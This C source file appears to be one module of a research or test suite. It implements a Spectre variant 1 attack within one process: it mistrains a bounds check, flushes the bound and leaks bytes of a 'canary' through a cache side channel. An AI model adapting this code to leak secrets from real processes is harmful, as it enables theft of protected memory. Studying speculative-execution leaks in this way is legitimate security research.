// SPDX-License-Identifier: MIT
/*
 * Spectre variant 1 (Kocher et al., 2019), within one process. Train the victim's bounds check to
 * pass, flush the bound, and ask for a byte of the canary. While the bound is on its way from
 * memory, the CPU runs the lookup on its prediction, and the lookup leaves a line in the cache.
 */
#include "arch.h"
#include "bit_attack.h"
#include "canary.h"

#define TRAINING_CALLS 6
/* More taken branches than a predictor remembers. Zen 5 still sees past 1,024 now and then. */
#define HISTORY_STEPS 2048

static const char *bound, *lines;
/* Where the training calls leave their traces. */
static char decoys[2 << BIT_SHIFT];

static void prepare(const struct target *target)
{
	bound = target->table;
	lines = bit_channel_open();
	reset_check_far();
}

/* Every call reaches the check with one history, or the predictor would learn which is the last. */
// NOLINTNEXTLINE(clang-diagnostic-unknown-attributes): attackers are built by GCC
static __attribute__((noipa)) void look_up(size_t index, unsigned int bit, const char *into)
{
	for (int step = 0; step < HISTORY_STEPS; step++)
		asm volatile("");
	fence();
	checked_lookup(index, bit, into);
}

static void send(unsigned int bit)
{
	for (size_t call = 0; call < TRAINING_CALLS; call++)
		look_up(call, 0, decoys);
	reset_far(bound);
	look_up(PUBLIC_BYTES + bit / 8, bit % 8, lines);
}

int main(int argc, char **argv)
{
	return bit_attack_main(argc, argv);
}
